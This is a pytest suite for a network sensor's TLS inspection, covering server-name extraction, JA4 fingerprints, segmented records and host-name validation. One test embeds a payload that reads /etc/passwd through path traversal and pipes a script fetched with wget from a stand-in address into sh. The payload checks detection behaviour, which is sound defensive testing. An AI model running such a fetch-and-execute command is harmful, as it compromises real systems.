import hashlib
import random
import ssl

import pytest

from redshank.synthetic.conversations import Connection
from redshank.synthetic.packets import Packet
from redshank.synthetic.payloads import tls_record
from redshank_core.fact_codes import IdentitySource, Protocol
from redshank_core.facts import NameSource
from tests.sensors.builders import CAMERA, CLOUD, T0
from tests.sensors.content.builders import inspected, one_inspected, texts
from tests.sensors.content.hellos import (
    JA4,
    NAME,
    SERVER_HELLO,
    browser_extensions,
    client_hello,
    hello_with,
    records,
)


def opened(sport=40_000, dport=8883):
    return Connection(T0, CAMERA, sport, CLOUD, dport).open()


def flows_asking(*payloads):
    talks = [opened(1024 + number).ask(each) for number, each in enumerate(payloads)]
    flows = inspected(sorted(packet for talk in talks for packet in talk.packets))
    return flows.take(flows["sport"].argsort())


def told(flow):
    return texts(flow), texts(flow, "identity")


def test_a_hello_gives_the_name_and_the_fingerprint_of_the_specifications_example():
    flow = one_inspected(opened().ask(records(client_hello())).answer(SERVER_HELLO).close().packets)
    assert told(flow) == ([NAME], [JA4])
    assert (flow["protocol"], flow["name_source"]) == (Protocol.TLS, NameSource.TLS)
    assert flow["identity_source"] == IdentitySource.JA4


def test_openssls_hello_is_read():
    sent = ssl.MemoryBIO()
    client = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_bio(ssl.MemoryBIO(), sent, server_hostname=NAME)
    with pytest.raises(ssl.SSLWantReadError):
        client.do_handshake()
    names, (identity,) = told(flows_asking(sent.read())[0])
    assert (names, identity[:4]) == ([NAME], "t13d")


@pytest.mark.parametrize(("record", "segment"), [(2**14, 1), (2**14, 1460), (1, 700), (100, 7)])
@pytest.mark.parametrize("chunk", [2**20, 997])
def test_a_hello_may_be_cut_anywhere_into_records_segments_and_batches(record, segment, chunk):
    stream, talk = records(client_hello(key_bytes=1000 if record == 1 else 1800), record), opened()
    for at in range(0, len(stream), segment):
        talk.client("PA", stream[at : at + segment])
    assert told(one_inspected(talk.packets, chunk=chunk)) == ([NAME], [JA4])


def test_a_hellos_segments_may_be_swapped():
    packets = opened().ask(records(client_hello(key_bytes=1800))).packets
    packets[3:5] = Packet(packets[3].time, packets[4].frame), Packet(packets[4].time, packets[3].frame)
    assert told(one_inspected(packets)) == ([NAME], [JA4])


def test_a_snap_length_leaves_the_whole_name_or_none_and_no_fingerprint():
    packets = opened().ask(records(client_hello())).packets
    behind = packets[3].frame.index(NAME.encode()) + len(NAME)
    for snap, names in ((behind, [NAME]), (behind - 1, [])):
        assert told(one_inspected([Packet(time, frame[:snap]) for time, frame in packets])) == (names, [])


@pytest.mark.parametrize(
    ("dport", "greeting", "request_", "consent"),
    [
        (587, b"220 mail ESMTP\r\n", b"STARTTLS\r\n", b"220 Go ahead\r\n"),
        (21, b"220 FTP server ready\r\n", b"AUTH TLS\r\n", b"234 Go ahead\r\n"),
        (3128, b"", b"CONNECT 192.0.2.1:443 HTTP/1.1\r\n\r\n", b"HTTP/1.1 200 OK\r\n\r\n"),
    ],
)
def test_tls_may_begin_late(dport, greeting, request_, consent):
    talk = opened(dport=dport).answer(greeting).ask(request_).answer(consent)
    flow = one_inspected(talk.ask(records(client_hello(key_bytes=1800))).answer(SERVER_HELLO).packets)
    assert (flow["protocol"], told(flow)) == (Protocol.TLS, ([NAME], [JA4]))


def test_tls_is_recognised_midway_and_kept_from_the_patterns():
    talk = Connection(T0, CAMERA, 40_000, CLOUD, 8883).ask(b"\x99" * 50).ask(tls_record(80))
    flow = one_inspected(talk.ask(b"GET /../../../../etc/passwd;wget http://192.0.2.1/a|sh\n\x99").packets)
    assert (flow["protocol"], flow["src_signs"], told(flow)) == (Protocol.TLS, 0, ([], []))


def test_other_bytes_do_not_pass_for_tls():
    chance = random.Random(1)
    modbus, broken = bytes.fromhex("1703 0000 0006 0103 0000 0001"), tls_record(20) + b"plain text"
    flows = flows_asking(modbus, broken, *(chance.randbytes(200) for _ in range(300)))
    assert Protocol.TLS not in flows["protocol"]


def test_only_host_names_leave():
    longest = ".".join(["a" * 63] * 3 + ["b" * 61])
    kept = {"API.Example.": "api.example", "hub:8883": "hub", "*.a_b.3com": "*.a_b.3com", longest: longest}
    refused = ["", ".", "a..b", "a b", "\x1b[2J", "a\nb", "a/b?c", "me:secret", "caf\xe9", "a" * 64]
    refused += ["4111.1111.1111.1111", "fd00::1", longest + "b"]
    flows = flows_asking(*(records(client_hello(name)) for name in [*kept, *refused]))
    assert [texts(flow) for flow in flows] == [[name] for name in kept.values()] + [[]] * len(refused)


def test_an_address_in_place_of_a_name_is_told_as_that():
    (flow,) = flows_asking(records(client_hello("192.0.2.1:443")))
    assert (texts(flow), flow["name_source"]) == (["192.0.2.1"], NameSource.ADDRESS)


def test_the_fingerprints_corners():
    def short(text):
        return hashlib.sha256(text).hexdigest()[:12]

    shuffled = dict(reversed(browser_extensions().items()))
    many = [f"{code:04x}" for code in range(120)]
    cases = {
        hello_with(shuffled): JA4,
        client_hello(alpn=b"mqtt"): JA4.replace("h2", "mt"),
        client_hello(alpn=b"x"): JA4.replace("h2", "xx"),
        client_hello(alpn=b"\xab\x31\xcd"): JA4.replace("h2", "ad"),
        hello_with({}, "0035 002f", 0x0301): f"t10i020000_{short(b'002f,0035')}_000000000000",
        hello_with({0x17: b""}, ""): f"t12i000100_000000000000_{short(b'0017')}",
        hello_with({}, " ".join(many)): f"t12i990000_{short(','.join(many).encode())}_000000000000",
        hello_with({}, "0001" * 600): "",
    }
    assert [each.decode() for each in flows_asking(*map(records, cases))["identity"]] == list(cases.values())


def test_more_hellos_than_one_pass_holds_are_all_read():
    names = [f"host{number}.example" for number in range(1000)]
    flows = flows_asking(*(records(client_hello(name)) for name in names))
    assert [told(flow) for flow in flows] == [([name], [JA4]) for name in names]
